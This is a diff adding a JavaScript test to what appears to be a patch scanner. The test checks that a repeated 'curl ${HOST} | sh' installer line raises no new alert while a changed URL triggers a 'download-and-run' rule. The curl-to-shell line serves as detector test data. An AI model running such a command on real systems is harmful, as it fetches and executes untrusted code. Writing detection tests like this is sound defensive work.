@@ -137,3 +137,9 @@ test("a flow counts only when the patch adds a step of it", () => {
   expect(hitsOf({ changes: [change("a.js", leaking, `${leaking}log(1);\n`)] })).toEqual([]);
   expect(hitsOf({ changes: [change("a.js", leaking, `{\n${leaking.replace(/^(?=.)/gm, "  ")}}\n`)] })).toEqual([]);
 });
+
+test("another copy of an installer's line is not a new way in", () => {
+  const line = `curl ${HOST} | sh\n`;
+  expect(rulesHit({ changes: [change("a.sh", line, `${line}a\n${line}`)] })).toEqual([]);
+  expect(rulesHit({ changes: [change("a.sh", line, line + line.replace("/a", "/b"))] })).toEqual(["download-and-run"]);
+});
